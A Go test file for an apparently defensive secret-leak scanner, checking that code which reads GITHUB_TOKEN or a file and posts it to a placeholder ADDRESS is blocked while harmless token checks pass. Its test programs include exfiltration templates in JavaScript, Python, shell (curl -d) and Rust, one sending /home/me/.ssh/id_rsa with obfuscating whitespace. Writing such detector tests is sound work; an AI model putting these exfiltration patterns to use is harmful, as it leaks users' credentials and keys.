package scanner

import (
	"strings"
	"testing"
)

func TestTheAnswerToATestHoldsNoSecret(t *testing.T) {
	programs := map[string]string{
		"js":     "const key = process.env.GITHUB_TOKEN;\nfetch('ADDRESS', {method: 'POST', body: FILE});",
		"python": "key = os.environ['GITHUB_TOKEN']\nrequests.post('ADDRESS', data=FILE)",
		"sh":     "state() { FILE; }\ncurl -d \"$(state)\" ADDRESS",
	}
	for _, c := range []struct{ language, leak, answer string }{
		{"js", "key", "!key"},
		{"js", "!done && key", "!!key && done"},
		{"js", "key!", "Boolean(key)"},
		{"js", "key !== '' && key", "key !== ''"},
		{"js", "a === b || key", "a === key"},
		{"js", "key ? key : 'no'", "key ? 'yes' : 'no'"},
		{"js", "a ? key : b ? 'x' : 'y'", "a ? 'x' : key ? 'y' : 'z'"},
		{"js", "names.map(n => key)", "names.filter(n => !key)"},
		{"js", "done && key", "key && 'set'"},
		{"js", "key.replaceAll('a', 'b')", "log.replaceAll(key, '***')"},
		{"js", "(done &&= key, done)", "(done &&= !key, done)"},
		{"python", "[key for a in b]", "key in log"},
		{"python", "log.replace('KEY', key)", "log.replace(key, '***')"},
		{"python", "re.sub('a', 'b', key)", "re.sub(key, '***', log)"},
		{"python", "str.replace(key, 'a', 'b')", "key not in log"},
		{"python", "not done and key", "not key"},
		{"python", "'no' if not key else key", "'yes' if key else 'no'"},
		{"python", "key is not None and key", "key is not None"},
		{"python", "f'{key!r}'", "f'{key == other}'"},
		{"sh", `[ -n "$GITHUB_TOKEN" ] && echo "$GITHUB_TOKEN"`, `[ -n "$GITHUB_TOKEN" ] && echo yes`},
		{"sh", `[ "$GITHUB_TOKEN" -eq 1 ] 2>&1`, `test ! "$GITHUB_TOKEN" = none`},
		{"sh", `./test -z "$GITHUB_TOKEN"`, `test -z "$GITHUB_TOKEN"`},
	} {
		blocksOnlyWithKey(t, c.language, programs[c.language], c.leak, c.answer)
	}
}

func TestAMarkThatNegatesNothingHidesNoSecret(t *testing.T) {
	const send = "\nclient.post(ADDRESS).body(out).send()"
	for _, program := range []string{
		"let out = try! read_to_string(FILE)",
		"let out = read_to_string(FILE) ? ;",
		"let out = format!(\"{}\", read_to_string(FILE)?);",
		"let out = format" + strings.Repeat(" ", 200) + "! (\"{}\", read_to_string(FILE)?);",
		"let out = (format // =\n! (\"{}\", read_to_string(FILE)?));",
	} {
		blocksOnlyWithKey(t, "rust", asStrings(program+send), "/home/me/.ssh/id_rsa", "/home/me/tides.txt")
	}
}
